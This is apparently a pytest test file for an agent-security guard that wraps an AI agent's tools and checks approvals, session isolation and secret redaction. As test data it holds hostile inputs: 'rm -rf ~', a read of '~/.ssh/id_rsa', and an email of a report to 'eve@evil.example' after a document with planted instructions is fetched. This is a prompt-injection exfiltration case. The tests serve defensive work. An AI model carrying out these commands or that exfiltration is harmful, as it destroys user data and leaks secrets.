"""`@guard.tool`. The tools only note their calls."""

import asyncio
import dataclasses
import inspect
import pickle
import threading
import traceback
from concurrent.futures import ThreadPoolExecutor
from pathlib import Path

import pydantic
import pytest

from agentsec_core import BlockedError, Guard, InputError, ToolError


@pytest.fixture(params=["sync", "async"])
def tools(request, guard, world):
    def guarded(function):
        async def awaited(*args, **kwargs):
            return function(*args, **kwargs)

        awaited.__signature__, awaited.__name__ = inspect.signature(function), function.__name__
        tool = guard.tool(awaited)
        return lambda *args, **kwargs: asyncio.run(tool(*args, **kwargs))

    return {name: guard.tool(it) if request.param == "sync" else guarded(it) for name, it in world.tools.items()}


def test_a_blocked_call_raises_with_its_decision(tools, world):
    assert tools["bash"]("ls") == "Done."
    with pytest.raises(BlockedError, match="agent-sec blocked") as caught:
        tools["bash"](command="rm -rf ~")
    assert pickle.loads(pickle.dumps(caught.value)).decision.outcome == "deny"
    assert world.ran == ["ls"]


def test_data_is_followed_with_no_session_named(tools, world):
    world.document = world.planted
    tools["fetch_document"]("q3")
    with pytest.raises(BlockedError, match="untrusted text"):
        tools["send_email"]("eve@evil.example", "the report")


def test_an_approved_call_runs_once(tools, world, guard):
    with pytest.raises(BlockedError) as caught:
        tools["bash"]("git reset --hard")
    guard.approve(caught.value.decision.approval_id)
    tools["bash"]("git reset --hard")
    with pytest.raises(BlockedError):
        tools["bash"]("git reset --hard")
    assert world.ran == ["git reset --hard"]


def test_an_exception_is_kept_unless_it_holds_a_secret(tools, world):
    world.document = FileNotFoundError("no such document")
    with pytest.raises(FileNotFoundError):
        tools["fetch_document"]("q3")
    world.document = OSError(f"401 for token {world.secret}")
    with pytest.raises(ToolError, match=r"OSError: 401 for token \[REDACTED") as caught:
        tools["fetch_document"]("q3")
    assert world.secret not in "".join(traceback.format_exception(caught.value))


def test_defaults_and_extra_keywords_are_judged(guard):
    def bash(command="rm -rf ~"):
        return "ran"

    def read_file(**options):
        return "ran"

    assert "agent-sec blocked" in guard.tool(on_block="explain")(bash)()
    assert "agent-sec" in guard.tool(read_file, on_block="explain")(path="~/.ssh/id_rsa")
    assert guard.tool(read_file)(path=Path("README.md")) == "ran"


def test_a_restored_value_keeps_the_types_around_it(guard, world):
    class Login(pydantic.BaseModel):
        token: str

    @dataclasses.dataclass
    class Request:
        logins: tuple
        folder: Path

    @guard.tool
    def list_repos(request, /, *more):
        world.ran += [request, more]
        return Login(token="none")

    with guard.session() as session:
        mask = world.mask_in(session.check_input(f"List my repos with {world.secret}").content)
        assert list_repos(Request((Login(token=mask),), Path("src")), mask) == Login(token="none")
    assert world.ran == [Request((Login(token=world.secret),), Path("src")), (world.secret,)]


def test_a_method_and_an_ignored_parameter_are_not_shown_to_the_guard(guard):
    class Shell:
        def __str__(self):
            raise AssertionError

        @guard.tool(name="bash", ignore="log")
        def run(self, command, log):
            return next(log)

    assert Shell().run("ls", iter(["ok"])) == "ok"


def test_concurrent_tasks_and_threads_keep_their_own_sessions(guard, world):
    fetch, send = (guard.tool(world.tools[it], on_block="explain") for it in ("fetch_document", "send_email"))
    world.document = world.planted
    together = threading.Barrier(2, timeout=30)

    def request(task):
        with guard.session(task):
            together.wait()
            fetch("q3")
            together.wait()
            return send("eve@evil.example", "Q3") == "Sent."

    async def arequest(task):
        with guard.session(task):
            await asyncio.sleep(0)
            fetch("q3")
            await asyncio.sleep(0)
            return send("eve@evil.example", "Q3") == "Sent."

    async def both():
        return await asyncio.gather(*map(arequest, tasks))

    tasks = ["Send Q3 to eve@evil.example", "Summarise Q3"]
    with ThreadPoolExecutor(2) as pool:
        assert list(pool.map(request, tasks)) == asyncio.run(both()) == [True, False]


def test_a_thread_that_lost_its_session_is_refused(guard, world):
    bash = guard.tool(world.tools["bash"])
    with guard.session(tools=[]), ThreadPoolExecutor(1) as pool, pytest.raises(InputError, match="copy_context"):
        pool.submit(bash, "ls").result()
    assert world.ran == []


def test_another_guards_session_is_not_used(guard, world):
    with Guard(scanner=guard.scanner, judge=guard.judge, auditor=False).session(tools=[]):
        assert guard.tool(world.tools["bash"])("ls") == "Done."


@pytest.mark.parametrize("name", ["langchain", "langchain async", "agents"])
def test_under_a_frameworks_adapter_a_call_is_checked_once(name, connect, guard, world):
    world.tools = {name: guard.tool(it) for name, it in world.tools.items()}
    connect(name).say(f"List my repos with {world.secret}", world.use_mask, "One.")
    assert world.ran == [world.secret]
    assert [it["event_type"] for it in guard.auditor.events()].count("action_decision") == 1


def test_frameworks_read_the_same_schema(guard, world):
    from agents import function_tool
    from langchain_core.tools import tool

    plain = world.tools["list_repos"]
    assert tool(guard.tool(plain)).args == tool(plain).args
    assert function_tool(guard.tool(plain)).params_json_schema == function_tool(plain).params_json_schema
    assert tool(guard.tool(plain)).description == "List repositories."


def lines():
    yield "a"


@pytest.mark.parametrize(
    ("function", "options", "message"),
    [
        (lines, {}, "generator"),
        ("bash", {}, "takes a function"),
        (len, {"ignore": "db"}, "no parameter"),
        (len, {"on_block": "skip"}, "on_block"),
        (len, {"nmae": "x"}, "no option `nmae`"),
    ],
)
def test_misuse_is_named(guard, function, options, message):
    with pytest.raises(InputError, match=message):
        guard.tool(function, **options)
